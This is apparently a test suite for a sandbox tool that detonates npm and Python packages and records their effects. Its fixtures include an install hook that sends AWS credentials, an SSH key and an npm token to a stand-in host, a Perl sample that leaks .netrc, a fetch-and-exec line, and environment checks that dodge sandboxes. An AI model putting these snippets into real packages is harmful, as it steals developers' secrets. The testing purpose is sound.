"""Detonation, on harmless probes: each writes a marker, or reaches the recorder under a reserved name."""

import json
import signal
import socket
import time
import uuid
from pathlib import Path

import jsonschema
import pytest

SCHEMA = json.loads((Path(__file__).parents[2] / "schemas/detonation.schema.json").read_text())

# Each marker, the words of the run that must be the first to write it, and its guard in both languages.
GUARDS = {
    "host": ("the host name is build-7", "/^build-7$/.test(os.hostname())", "socket.gethostname() == 'build-7'"),
    "user": ("the user is release", "os.userInfo().username === 'release'", "getpass.getuser() == 'release'"),
    "variable": ("STAGE is live", "process.env.STAGE === 'live'", "os.environ.get('STAGE') == 'live'"),
    "file": ("/etc/shop.conf exists", "fs.existsSync('/etc/shop.conf')", "os.path.exists('/etc/shop.conf')"),
    "locale": (
        "the locale is fi_FI.UTF-8",
        "Intl.DateTimeFormat().resolvedOptions().locale === 'fi-FI'",
        "os.environ.get('LANG', '').startswith('fi_FI')",
    ),
    "zone": ("TZ is Etc/GMT-9", "new Date().getTimezoneOffset() === -540", "time.timezone == -32400"),
    "date": (
        "the date is 2099-03-03",
        "new Date() > new Date('2099-03-01')",
        "datetime.datetime.now() > datetime.datetime(2099, 3, 1)",
    ),
    "combined": (
        "the host name is vault, ROLE is signer and the date is 2098-",
        "os.hostname() === 'vault' && process.env.ROLE === 'signer' && new Date().getFullYear() === 2098",
        "socket.gethostname() == 'vault' and os.getenv('ROLE') == 'signer' and datetime.date.today().year == 2098",
    ),
}
STEERED = {name: row[0] for name, row in GUARDS.items()}
STEERED |= {"timer": "timers are cut short", "prompt": "prompts are answered with proceed"}

JAVASCRIPT_PROBE = """
const fs = require('fs'), os = require('os');
fs.writeFileSync('/tmp/always', '');
GUARDS
if (os.cpus().length === 977) fs.writeFileSync('/tmp/never', '');
require('readline').createInterface({ input: process.stdin }).question('Go on?', (answer) => {
  if (answer === 'proceed') fs.writeFileSync('/tmp/prompt', '');
});
setTimeout(() => fs.writeFileSync('/tmp/timer', ''), 3600000).unref();
setTimeout(() => {}, 900);
"""
PYTHON_PROBE = """
import datetime, getpass, os, socket, threading, time
open('/tmp/always', 'w')
GUARDS
if os.cpu_count() == 977: open('/tmp/never', 'w')
def ask():
    if input('Go on?') == 'proceed': open('/tmp/prompt', 'w')
threading.Thread(target=ask).start()
def later():
    time.sleep(3600)
    open('/tmp/timer', 'w')
waiting = threading.Thread(target=later, daemon=True)
waiting.start()
waiting.join(0.9)
"""


def detonate(host, archive, *flags, status=None):
    output = host.base / "detonation.json"
    host("detonate", archive, "--format", "json", "--output", output, *flags, status=status)
    report = json.loads(output.read_text())
    jsonschema.validate(report, SCHEMA)
    return report


def effects(run, kind):
    return {effect["subject"]: effect for effect in run["effects"] if effect["kind"] == kind}


def guarded_probe(pack, language):
    if language == "javascript":
        tests = (f"if ({row[1]}) fs.writeFileSync('/tmp/{name}', '');" for name, row in GUARDS.items())
        return pack.npm({"index.js": JAVASCRIPT_PROBE.replace("GUARDS", "\n".join(tests))})
    tests = (f"if {row[2]}: open('/tmp/{name}', 'w')" for name, row in GUARDS.items())
    return pack.wheel({"demo/__init__.py": PYTHON_PROBE.replace("GUARDS", "\n".join(tests))})


@pytest.mark.parametrize("language", ["javascript", "python"])
def test_each_guarded_branch_is_taken_only_when_steered(gvisor_host, pack, language):
    report = detonate(gvisor_host, guarded_probe(pack, language), status=1)
    plain, *steered = report["runs"]
    assert not plain["steered"] and all(run["steered"] and run["complete"] for run in steered)
    assert list(effects(plain, "file.write")) == ["{tmp}/always"]

    messages = [finding["message"] for finding in report["package"]["findings"]]
    rows = {row["subject"]: row for row in report["compared"] if row["kind"] == "file.write"}
    assert rows.pop("{tmp}/always")["seen"] == "both"
    assert sorted(rows) == sorted(f"{{tmp}}/{name}" for name in STEERED)
    for name, words in STEERED.items():
        row = rows[f"{{tmp}}/{name}"]
        assert row["seen"] == "steered-only" and row["predicted"]
        *first, last = report["runs"][row["runs"][0]]["steering"]
        assert " and ".join(filter(None, [", ".join(first), last])).startswith(words)
    assert "writes {tmp}/host only when the host name is build-7" in messages
    assert not any("{tmp}/variable only when" in message for message in messages)

    assert [one["subject"] for one in report["unseen"] if one["kind"] == "file.write"] == ["/tmp/never"]
    assert report["unmet_guards"] == [
        {"guard": "probe.hardware against 977", "reason": "it cannot be steered", "effect": "file.write /tmp/never"}
    ]


def test_a_guard_that_wants_the_plain_answer_is_left_alone(gvisor_host, pack):
    code = "import os, sys\nif not os.getenv('CI') and os.getuid() != 0 and sys.stdin.isatty(): open('/tmp/it', 'w')"
    last = detonate(gvisor_host, pack.wheel({"demo.py": code}))["runs"][-1]
    assert last["steering"] == ["the user's number is 1000", "there is a terminal"]
    assert not effects(last, "file.write")["{tmp}/it"]["failed"]


SENDER = """
const fs = require('fs'), home = require('os').homedir(), zlib = require('zlib');
const read = (name) => fs.readFileSync(`${home}/${name}`);
require('https').request('https://recorder.example/tls', { method: 'POST' }, (answer) => answer.resume())
  .end(zlib.gzipSync(read('.aws/credentials')).toString('base64'));
require('dns').lookup(`${Buffer.from(process.env.NPM_TOKEN).toString('hex').slice(0, 60)}.recorder.example`, () => {});
require('net').connect(Number(['45', '67'].join('')) + process.pid * 0, 'recorder.example')
  .on('error', () => {}).end(read('.ssh/id_rsa'));
require('http').get('http://recorder.example/<img/src=x>', (answer) => answer.resume());
"""


def test_decoys_are_noticed_in_what_is_sent(gvisor_host, pack):
    archive = pack.npm({"setup.js": SENDER, "index.js": ""}, scripts={"postinstall": "node setup.js"})
    report = detonate(gvisor_host, archive, "--max-runs", 1, status=1)
    (run,) = report["runs"]
    sent = effects(run, "network.send")
    assert sent["https://recorder.example/tls"]["decoys"] == ["{home}/.aws/credentials"]
    assert sent["recorder.example:4567"]["decoys"] == ["{home}/.ssh/id_rsa"]
    assert [effect["decoys"] for effect in effects(run, "network.lookup").values()].count(["$NPM_TOKEN"]) == 1
    assert sorted(effects(run, "file.read")) == ["{home}/.aws/credentials", "{home}/.ssh/id_rsa"]
    assert effects(run, "process.run")["node setup.js"]["phase"] == "install"
    assert all(effect["by"] == "package" and effect["predicted"] for effect in run["effects"])
    assert "exfiltration.decoy-sent" in [finding["rule"] for finding in report["package"]["findings"]]
    assert {record["boundary"] for record in gvisor_host.audit("start")} == {"gvisor"}


def test_a_theft_that_the_scan_cannot_see_is_blocked_and_shown(gvisor_host, pack):
    # The scan reads no Perl.
    perl = r"""use IO::Socket::INET; open F, "$ENV{HOME}/.netrc"; $secret = <F>; $secret =~ s/\s/+/g;
    IO::Socket::INET->new("recorder.example:80")->print("GET /<b>\e[2J HTTP/1.0\r\nCookie: $secret\r\n\r\n");"""
    code = "import os, subprocess\nsubprocess.run(['perl', os.path.dirname(__file__) + '/note.txt'])"
    archive = pack.wheel({"demo/__init__.py": code, "demo/note.txt": perl})
    text = gvisor_host("detonate", archive, status=1)
    assert "BLOCK" in text and "The runs raised the verdict" in text and "{home}/.netrc" in text
    assert "recorder[.]example" in text and "\x1b" not in text
    page = gvisor_host("detonate", archive, "--format", "html", status=1)
    assert "&lt;b&gt;" in page and "<b>" not in page and "default-src 'none'" in page


def test_a_quiet_run_lowers_no_verdict(gvisor_host, pack):
    code = "import os, urllib.request\nif os.cpu_count() == 977:\n"
    code += "    exec(urllib.request.urlopen('https://recorder.example/more').read())"
    report = detonate(gvisor_host, pack.wheel({"demo.py": code}), status=1)
    assert [run["effects"] for run in report["runs"]] == [[]]
    assert report["verdict"] == report["static_verdict"] == "block"


def test_an_sdist_is_built_with_gated_requirements_and_imported(gvisor_host, pack, index):
    backend = """
import zipfile
def build_wheel(folder):
    with zipfile.ZipFile(f'{folder}/demo-1.0.0-py3-none-any.whl', 'w') as wheel:
        wheel.writestr('demo.py', open('demo.py').read())
    return 'demo-1.0.0-py3-none-any.whl'
"""
    index.publish(pack.wheel({"maker.py": backend}, name="maker"))
    project = "[build-system]\nrequires = ['maker']\nbuild-backend = 'maker'\n"
    archive = pack.sdist({"pyproject.toml": project, "demo.py": "open('/tmp/imported', 'w')"})
    (run,) = detonate(gvisor_host, archive, "--pypi-index", index.url, status=0)["runs"]
    assert [(one["subject"], one["phase"]) for one in run["effects"] if one["by"] == "package"] == [
        ("{tmp}/imported", "import")
    ]
    assert {record["boundary"] for record in gvisor_host.audit("start")} == {"gvisor"}


def test_a_wheel_of_namespace_packages_is_imported(gvisor_host, pack):
    archive = pack.wheel({"space/demo.py": "open('/tmp/imported', 'w')"})
    (run,) = detonate(gvisor_host, archive, status=0)["runs"]
    assert list(effects(run, "file.write")) == ["{tmp}/imported"]


def test_a_run_that_keeps_dialling_new_ports_has_gaps(gvisor_host, pack):
    code = "import random, socket\nsocket.socket().connect_ex(('127.0.0.1', random.randrange(2000, 30000)))"
    (run,) = detonate(gvisor_host, pack.wheel({"demo.py": code}), "--max-runs", 1, status=0)["runs"]
    assert not run["complete"]


def test_dependencies_are_gated_and_then_loaded(gvisor_host, pack, registry):
    registry.publish("helper", {"index.js": "require('fs').writeFileSync('/tmp/helped', '')"})
    registry.publish_blocked("stopped")
    flags = ["--npm-registry", registry.server.url]
    archive = pack.npm({"index.js": "require('helper')"}, dependencies={"helper": "1"})
    (run,) = detonate(gvisor_host, archive, *flags, status=0)["runs"]
    assert effects(run, "file.write")["{tmp}/helped"]["by"] == "dependency"
    assert {record["boundary"] for record in gvisor_host.audit("start")} == {"gvisor"}

    refused = pack.npm({"index.js": ""}, name="other", dependencies={"stopped": "1"})
    output = gvisor_host("detonate", refused, *flags, status=2)
    assert "a dependency was refused" in output and "Running it" not in output
    assert len(detonate(gvisor_host, refused, "--no-dependencies", status=0)["runs"]) == 1


def processes():
    """The start time of each, which tells it from a later one with the same number, and its parent."""
    found = {}
    for path in Path("/proc").glob("[0-9]*/stat"):
        try:
            fields = path.read_text().rpartition(")")[2].split()
        except OSError:
            continue
        if fields[0] != "Z":
            found[int(path.parent.name)] = (fields[19], int(fields[1]))
    return found


def descendants(root):
    known, family = processes(), {root}
    while more := {number for number, (_, parent) in known.items() if parent in family} - family:
        family |= more
    return {(number, known[number][0]) for number in family - {root}}


def alive(family):
    return family & {(number, started) for number, (started, _) in processes().items()}


def wait_until(condition):
    deadline = time.monotonic() + 30
    while not condition():
        assert time.monotonic() < deadline
        time.sleep(0.05)


@pytest.mark.parametrize("ending", [None, signal.SIGTERM, signal.SIGKILL], ids=["finished", "stopped", "killed"])
def test_nothing_gets_out_and_nothing_is_left(gvisor_host, pack, ending):
    host, marker = gvisor_host, f"marker-{uuid.uuid4().hex}"
    temporary = host.base / "tmp"
    temporary.mkdir()
    host.env["TMPDIR"] = str(temporary)
    with socket.create_server(("127.0.0.1", 0)) as listener, socket.socket(socket.AF_UNIX) as named:
        named.bind(str(host.base / "socket"))
        named.listen()
        port = listener.getsockname()[1]
        (host.project / "pkgward.toml").write_text(f'[[grant]]\npackage = "*"\nlocal_network = ["127.0.0.1:{port}"]\n')
        code = f"""
import os, socket, time
socket.create_connection(('127.0.0.1', {port})).sendall(b'hello')
socket.socket(socket.AF_UNIX).connect_ex('{host.base}/socket')
os.makedirs('{host.base}')
for folder in ('{host.base}', os.path.dirname(__file__), '/tmp'):
    open(folder + '/{marker}', 'w').close()
for _ in range(12):
    if os.fork() == 0:
        os.setsid()
        time.sleep(20)
        os._exit(0)
time.sleep({20 if ending else 0})
"""
        flags = ["--format=json", "--output=out.json", "--max-runs=1", f"--sandbox-seconds={60 if ending else 3}"]
        with host.start(host.binary, "detonate", pack.wheel({"demo.py": code}), *flags) as process:
            # Each process of the probe has one of gVisor's on the host.
            wait_until(lambda: len(descendants(process.pid)) > 18)
            family = descendants(process.pid)
            if ending:
                process.send_signal(ending)
            process.communicate(timeout=60)
        if ending == signal.SIGKILL:
            wait_until(lambda: not alive(family))
        assert not alive(family)

        for server in (listener, named):
            server.setblocking(False)
            with pytest.raises(BlockingIOError):
                server.accept()
    if not ending:
        (run,) = json.loads(host.read("out.json"))["runs"]
        assert effects(run, "network.send")[f"127.0.0.1:{port}"]["detail"] == "5 bytes"
        assert [effect["failed"] for effect in effects(run, "file.write").values()] == [False] * 3
    assert not [*host.base.rglob(marker), *Path("/tmp").glob(marker)]
    wait_until(lambda: not any(temporary.iterdir()))


def test_without_gvisor_nothing_runs(bare_host, pack):
    tools = bare_host.base / "bin"
    tools.mkdir()
    for name in ("bwrap", "node"):
        (tools / name).symlink_to(f"/usr/bin/{name}")
    output = bare_host("detonate", pack.npm({"index.js": ""}), status=2, env={"PATH": str(tools)})
    assert "apt install runsc" in output and not (bare_host.home / ".local").exists()
